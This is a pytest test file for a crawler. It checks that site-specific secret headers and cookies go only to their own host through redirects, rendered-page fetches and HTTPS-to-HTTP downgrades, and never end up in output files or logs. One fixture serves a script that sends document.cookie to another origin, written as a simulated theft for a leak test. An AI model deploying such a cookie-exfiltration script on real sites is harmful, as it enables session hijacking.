"""A site's headers and cookies go to that site alone, and what they open stays private."""

import ssl

import pytest
import trustme

from tests.site import Reply, article, redirect, shell

KEY, SID = "k3y-of-ida", "s1d-of-ida"
RULES = f'["127.0.0.1"]\nheaders = {{X-Key = "{KEY}"}}\ncookies = {{sid = "{SID}"}}\n'


def secrets_in(asked):
    return {one for one in (KEY, SID) if one in str(asked.headers)}


def walled(asked):
    return article("the subscribers' edition" if secrets_in(asked) else "the public notice")


@pytest.fixture
def rules(workspace):
    workspace.env["READCRAWL_ALLOW_HOSTS"] = "127.0.0.0/24"
    (workspace.folder / "sites.toml").write_text(RULES)
    return "sites.toml"


def test_secrets_go_to_their_site_at_each_hop_and_into_no_output(workspace, rules, new_site):
    site, other = new_site(), new_site("127.0.0.2")
    mine = site.add("/mine", walled)
    away = other.add("/away", article("elsewhere"))
    pager = '<nav class="pagination">Page 1 of 2 <a rel="next" href="/paged/2">Next page</a></nav>'
    site.add("/paged/2", redirect(f"{away}?page=2"))
    site.add("/renewed", walled)
    urls = [
        site.add("/out", redirect(away)),
        site.add("/tag", f'<meta http-equiv="refresh" content="0; url={away}?tag">'),
        other.add("/in", redirect(mine)),
        site.add("/paged", article("paged", extra=pager)),
        site.add("/renew", redirect("/renewed", **{"Set-Cookie": "sid=newer"})),
    ]
    crawled = workspace.crawl(urls, sites=rules, settings={"LOG_LEVEL": "DEBUG"})
    assert crawled.outcomes == ["ok"] * 5
    assert "subscribers" in crawled.article(urls[2])["textContent"]
    assert len(other.log) == 5 and not any(map(secrets_in, other.log))
    assert {one.path: secrets_in(one) for one in site.log} == {
        "/robots.txt": set(),
        "/renewed": {KEY},
        **{path: {KEY, SID} for path in ("/out", "/tag", "/mine", "/paged", "/paged/2", "/renew")},
    }
    assert site.asked("/renewed")[0].headers["Cookie"] == "sid=newer"
    written = [one for one in workspace.folder.rglob("*") if one.is_file() and one.name != rules]
    assert not [one for one in written if b"-of-ida" in one.read_bytes()]

    site.log.clear()
    again = workspace.crawl([urls[2]], sites=rules, refresh="never")
    assert "subscribers" in again.articles[0]["textContent"] and not site.log
    anonymous = workspace.crawl([urls[2]], refresh="never")
    assert "public notice" in anonymous.articles[0]["textContent"]


def test_the_browser_keeps_them_to_their_site(workspace, rules, new_site):
    site, other = new_site(), new_site("127.0.0.2")
    shared = {"Access-Control-Allow-Origin": "*"}
    other.add("/data", Reply("{}", headers=shared))
    other.add("/script", Reply("fetch('" + other.origin + "/data?c=' + document.cookie)"))
    site.add("/data", "{}")
    site.add("/bounce", redirect(f"{other.origin}/data?bounced"))
    site.add("/moved", redirect("/data?moved"))
    fetches = f"['/data', '/moved', '/bounce', '{other.origin}/data'].map(one => fetch(one))"
    script = f'<script src="{other.origin}/script"></script>'
    site.add("/leave", redirect(other.add("/landing", article("elsewhere"))))
    urls = [
        site.add("/app", shell(f"Promise.allSettled({fetches}).then(fill)", script)),
        site.add("/goes", shell("location = '/leave'")),
        other.add("/foreign", shell(f"fetch('{site.origin}/data?foreign').catch(fill)")),
    ]
    crawled = workspace.crawl(urls, sites=rules, render="auto", settings={"LOG_LEVEL": "DEBUG"})
    assert [one["rendered"] for one in crawled.articles] == [True] * 3
    by_browser = {one.path: secrets_in(one) for one in site.log if one.by_browser}
    by_browser.pop("/favicon.ico", None)
    own = ("/app", "/data", "/moved", "/data?moved", "/bounce", "/goes", "/leave")
    assert by_browser == {"/data?foreign": set(), **{path: {KEY, SID} for path in own}}
    assert {"/data?bounced", "/data?c=", "/landing"} <= {one.path for one in other.log}
    assert not any(map(secrets_in, other.log)) and "-of-ida" not in crawled.log


def test_no_secret_follows_https_to_http(workspace, rules, new_site):
    context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
    trustme.CA().issue_cert("127.0.0.1").configure_cert(context)
    secure, plain = new_site(tls=context), new_site()
    page = plain.add("/page", walled)
    feed = f"<rss><channel><item><link>{page}?feed</link></item></channel></rss>"
    urls = [
        secure.add("/down", redirect(page)),
        secure.add("/feed", Reply(feed, headers={"Content-Type": "application/rss+xml"})),
        secure.add("/script", shell(f"location = '{page}?script'")),
    ]
    settings = {"DOWNLOAD_VERIFY_CERTIFICATES": 0}
    crawled = workspace.crawl(urls, sites=rules, render="auto", settings=settings)
    assert ["public notice" in one["textContent"] for one in crawled.articles] == [True] * 3
    assert [secrets_in(one) for one in secure.asked("/script")] == [{KEY, SID}] * 2
    assert not any(map(secrets_in, plain.log))
